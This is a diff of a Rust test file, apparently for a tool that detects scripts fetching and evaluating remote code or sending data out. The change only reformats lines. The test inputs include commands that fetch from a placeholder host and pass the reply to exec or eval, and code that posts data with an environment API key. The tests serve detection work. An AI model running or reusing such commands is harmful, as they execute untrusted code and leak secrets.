@@ -244,9 +244,8 @@ fn a_decoy_is_found_in_base85_and_in_bare_deflate() {
 
 #[test]
 fn a_reply_that_is_evaluated_is_seen_whatever_its_path_ends_in() {
-    let node = |then| {
-        format!("node -e 'fetch(\"https://in.files.invalid/theme\").then((r) => {then})'")
-    };
+    let node =
+        |then| format!("node -e 'fetch(\"https://in.files.invalid/theme\").then((r) => {then})'");
     for command in [
         python("in.files.invalid", "exec(post(None))"),
         python("in.files.invalid", "eval(post(None))"),
@@ -273,8 +272,16 @@ fn an_identifier_beside_its_own_key_is_no_hidden_secret() {
              post({data}.encode(), Authorization=os.environ[\"TALLY_API_KEY\"])"
         );
         let command = python("api.tally.example", &code);
-        let found = seen(&judged("observe", &tree, &["--timeout", "120", "--run", &command]));
-        assert_eq!(found.contains("unreadable"), is_unreadable, "{code}: {found}");
+        let found = seen(&judged(
+            "observe",
+            &tree,
+            &["--timeout", "120", "--run", &command],
+        ));
+        assert_eq!(
+            found.contains("unreadable"),
+            is_unreadable,
+            "{code}: {found}"
+        );
     }
 }
 
